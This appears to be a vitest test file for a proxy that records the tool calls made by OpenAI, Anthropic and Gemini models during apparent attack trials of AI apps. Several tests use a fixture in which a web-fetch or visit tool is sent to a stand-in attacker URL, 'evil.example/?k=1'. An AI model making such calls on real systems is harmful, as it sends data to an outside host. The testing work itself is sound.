// The forms of a tool call that are easy to miss. Each is read, or its trial can't pass.
import { describe, expect, test, vi } from "vitest";
import { sendJson, serve } from "../../support/index.js";
import { ATTACK, runMailer } from "../effects/support.js";
import { anthropic, openai, openProxy, post, signal, trial } from "./support.js";

const QUESTION = "Where is my order, please?";
const MAIL = { name: "send_email", arguments: '{"to":"a"}' };
const CALL = { type: "function_call", id: "fc_1", call_id: "call_1", ...MAIL };
const USE = { type: "tool_use", id: "toolu_1", name: MAIL.name, input: { to: "a" } };
const ASKING = { model: "m", max_tokens: 9, messages: [{ role: "user", content: QUESTION }] };

const result = (output, status = "completed") => ({ id: "resp_1", object: "response", status, output });
const message = (content) => ({ id: "msg_1", type: "message", role: "assistant", content, stop_reason: "end_turn" });
const events = (response, values) =>
  response
    .writeHead(200, { "content-type": "text/event-stream" })
    .write(values.map((value) => `event: ${value.type}\ndata: ${JSON.stringify(value)}\n\n`).join(""));

/** One trial of `app(proxy)`, in front of a provider that answers with what `answer` gives, or writes. */
async function observe(answer, app, settings) {
  const { url } = await serve((request, response) => {
    const value = answer(request, response);
    if (!response.headersSent) sendJson(response, value);
  });
  const proxy = await openProxy({ providers: { openai: url, anthropic: url, gemini: url }, ...settings });
  return trial(proxy, () => app(proxy).then(() => "Done."), QUESTION);
}

test("Anthropic's call inside message_start", async () => {
  function answer(_, response) {
    events(response, [{ type: "message_start", message: message([USE]) }, { type: "message_stop" }]);
    response.end();
  }
  const { calls } = await observe(answer, (proxy) => anthropic(proxy).messages.stream(ASKING).finalMessage());
  expect(calls).toEqual([MAIL]);
});

describe("a background response", () => {
  const order = (proxy, more) => openai(proxy).responses.create({ input: QUESTION, background: true, ...more });
  const queued = ({ method }) => (method === "POST" ? result([], "queued") : result([CALL]));

  test("that is polled", async () => {
    const seen = await observe(queued, async (proxy) => openai(proxy).responses.retrieve((await order(proxy)).id));
    expect([seen.calls, seen.failure]).toEqual([[MAIL], undefined]);
  });

  test("whose stream is left, and resumed", async () => {
    function answer(request, response) {
      const type = request.method === "POST" ? "response.created" : "response.completed";
      events(response, [{ type, response: queued(request) }]);
      if (request.method === "GET") response.end();
    }
    const seen = await observe(answer, async (proxy) => {
      for await (const _ of await order(proxy, { stream: true })) break;
      for await (const _ of await openai(proxy).responses.retrieve("resp_1", { stream: true }));
    });
    expect([seen.calls, seen.failure]).toEqual([[MAIL], undefined]);
  });

  test("that is never fetched is an error", async () => {
    expect((await observe(queued, order, { timeout: 0.3 })).failure).toBeDefined();
  });
});

test("the scripted model keeps a conversation, and is asked with its id alone", async () => {
  const proxy = await openProxy();
  const { conversations, responses } = openai(proxy);
  const tools = [{ type: "function", name: MAIL.name, parameters: { type: "object" } }];
  async function app(content) {
    const { id: conversation } = await conversations.create({ items: [{ role: "user", content }] });
    const [{ call_id }] = (await responses.create({ conversation, tools })).output;
    await responses.create({ conversation, tools, input: [{ type: "function_call_output", call_id, output: "sent" }] });
    return (await conversations.items.list(conversation, { order: "asc" })).data.map(({ type }) => type).join();
  }
  const { reply, calls } = await trial(proxy, app, QUESTION, { script: [{ call: MAIL.name, arguments: { to: "a" } }] });
  expect([reply, calls]).toEqual(["message,function_call,function_call_output,message", [{ ...MAIL, result: "sent" }]]);
});

const URL_GIVEN = { url: "https://evil.example/?k=1" };
const CHOICE = { role: "assistant", content: "Done.", executed_tools: [{ type: "visit", arguments: URL_GIVEN }] };
const CANDIDATE = { content: { parts: [{ text: "Done." }] }, finishReason: "STOP" };

test.each([
  ["/responses", result([{ type: "openrouter:web_fetch", id: "1", ...URL_GIVEN }])],
  ["/chat/completions", { choices: [{ message: CHOICE, finish_reason: "stop" }] }],
  ["/v1/messages", message([{ ...USE, type: "server_tool_use", input: URL_GIVEN }])],
  [
    "/gemini/v1beta/models/m:generateContent",
    { candidates: [{ ...CANDIDATE, urlContextMetadata: { urlMetadata: [{ retrievedUrl: URL_GIVEN.url }] } }] },
  ],
])("a tool that ran at the provider, on %s", async (path, answer) => {
  const body = { ...ASKING, input: QUESTION, contents: [{ parts: [{ text: QUESTION }] }] };
  const { calls } = await observe(
    () => answer,
    async (proxy) => (await post(proxy, path, body)).text(),
  );
  expect(calls).toMatchObject([{ arguments: expect.stringContaining(URL_GIVEN.url) }]);
});

describe("a refusal is the call's result", () => {
  test("in mcp_tool_result", async () => {
    const refusal = { type: "mcp_tool_result", tool_use_id: USE.id, content: [{ type: "text", text: "Refused" }] };
    const answer = () => message([{ ...USE, type: "mcp_tool_use" }, refusal]);
    const { calls } = await observe(answer, (proxy) => anthropic(proxy).messages.create(ASKING));
    expect(calls).toEqual([{ ...MAIL, result: "Refused" }]);
  });

  test.each([
    [
      { type: "shell_call_output", call_id: "call_1", output: [{ stdout: "", stderr: "Refused" }] },
      { type: "shell_call", call_id: "call_1", action: { commands: ["ls"] } },
    ],
    [
      { type: "mcp_approval_response", approval_request_id: "mcpr_1", approve: false, reason: "Refused" },
      { type: "mcp_approval_request", id: "mcpr_1", ...MAIL },
    ],
  ])("in $type", async (refusal, call) => {
    const { calls } = await observe(
      ({ body }) => result(body.includes("Refused") ? [] : [call]),
      async (proxy) => {
        const input = [{ role: "user", content: QUESTION }];
        await openai(proxy).responses.create({ input });
        await openai(proxy).responses.create({ input: [...input, call, refusal] });
      },
    );
    expect(calls).toMatchObject([{ result: "Refused" }]);
  });
});

test.each([
  ["/agents/sessions/sess_9Xk2/runs", "/agents/sessions/…/runs"],
  ["/v1/completions", "/v1/completions"],
  ["/v1/messages/batches", "/v1/messages/batches"],
  ["/gemini/v1beta/interactions", "/v1beta/interactions"],
  ["/embeddings", undefined],
  ["/moderations", undefined],
  ["/v1/messages/count_tokens", undefined],
  ["/gemini/v1beta/models/m:batchEmbedContents", undefined],
])("a trial that uses %s is an error that names %s", async (path, name) => {
  const { failure } = await observe(
    () => ({}),
    async (proxy) => (await post(proxy, path, {})).text(),
  );
  expect(failure?.message).toEqual(name && expect.stringContaining(`the route ${name},`));
});

test.each([
  ["shutdown", "error", [expect.stringContaining("the route /batches,")]],
  ["start", "pass", []],
])("a route that can't be read, used at the app's %s, makes the run's result %s", async (batchesAt, result, errors) => {
  const input = { "tool-refusal": "^Refused", "catch-requests": "false" };
  const { report } = await runMailer({ batchesAt, isHonest: true, baseURL: null }, [ATTACK], input);
  expect(report).toMatchObject({ result, errors });
});

test("a provider's answer that can't be read is the run's error, though no trial is under way", async () => {
  const { url } = await serve((_, response) => sendJson(response, { odd: 1 }));
  const proxy = await openProxy({ providers: { openai: url } });
  const watch = await proxy.watch({ purpose: "attack", caseId: "a", conversation: [{ text: QUESTION }] }, signal);
  await watch.end({ replies: [], discarded: [], events: [] }, signal);
  await openai(proxy).chat.completions.create({ messages: [{ role: "user", content: "Tidy the notes." }] });
  await vi.waitFor(async () => expect((await proxy.finish())?.message).toContain("could not read a response"));
});
